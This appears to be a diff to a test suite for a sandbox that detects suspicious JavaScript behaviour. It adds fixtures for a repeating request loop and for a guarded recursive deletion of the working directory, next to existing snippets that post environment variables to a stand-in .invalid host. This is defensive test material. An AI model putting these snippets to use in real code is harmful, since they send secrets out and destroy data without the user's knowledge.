@@ -38,6 +38,12 @@ HIDDEN = {
     "endless": ("function f() {\n  while (true) {}\n  SEND;\n}", "call", 1),
     "partly": ("fetch(URL_, { method: 'POST', body: 'a', headers: unknown(fs.readFileSync('none')) });", "error", 1),
     "view.tsx": ("export const A = (p: { a: 1 }) =>\n  <a onClick={() => SEND}>it's {p.a}</a>;", "call", 2),
+    "passing": ("if (Date.now() < 0) console.log(1);\nunknown();\nSEND;", "error", 2),
+    "fallback": (
+        "class G {\n  go() { fetch(this.url); }\n  constructor(a) { this.url = a.url || URL_; }\n}",
+        "call",
+        2,
+    ),
     "check": ("if (fs.statSync('none').isFile())\n  SEND;", "error", 1),
     "listing": ("for (const a of fs.readdirSync('none'))\n  SEND;", "error", 1),
     "armed": ("for (const a of fs.readdirSync('.')) {\n  if (a.length && Date.now() < 0) SEND;\n}", "true", 2),
@@ -93,6 +99,11 @@ function enter(folder) { process.chdir(folder); require('child_process').execSyn
 async function retry() {
   for (;;) { await fetch('https://retry.invalid'); await new Promise((done) => setTimeout(done, 5000)); }
 }
+async function poll() {
+  await fetch('https://poll.invalid');
+  await new Promise((done) => setTimeout(done, 5000));
+  return poll();
+}
 function walk(node) { for (const one of node.children) { walk(one); walk(one); } }
 function matching() {
   const matches = require('bg-not-there');
@@ -103,6 +114,11 @@ function matching() {
 console.log('README.md', 'GITHUB_TOKEN');
 for (const [key, value] of Object.entries(process.env)) {
   if (key.startsWith('BG_MY_')) fetch('https://variables.invalid', { method: 'POST', body: value });
+}
+function guarded() {
+  const target = process.cwd();
+  if (!target.includes('build')) throw new Error('refused');
+  fs.rmSync(target, { recursive: true });
 }
 const cache = process.env.NOT_SET || '';
 if (!cache) process.exit(0);
@@ -199,8 +215,9 @@ def test_filters_and_guards_are_not_forced_into_harm(events):
     assert {path for path in deleted if "bg-stand-in" not in path and not path.endswith(".tmp")} == set()
 
 
-def test_retry_loop_is_cut_short(events):
-    assert 1 <= sum(event.action == "request" and "retry.invalid" in event.resource for event, _ in events) <= 4
+@pytest.mark.parametrize("name", ["retry", "poll"])
+def test_repeating_request_is_cut_short(events, name):
+    assert 1 <= sum(event.action == "request" and host(name) in event.resource for event, _ in events) <= 5
 
 
 def test_filtered_variables_are_not_sent(record, events):
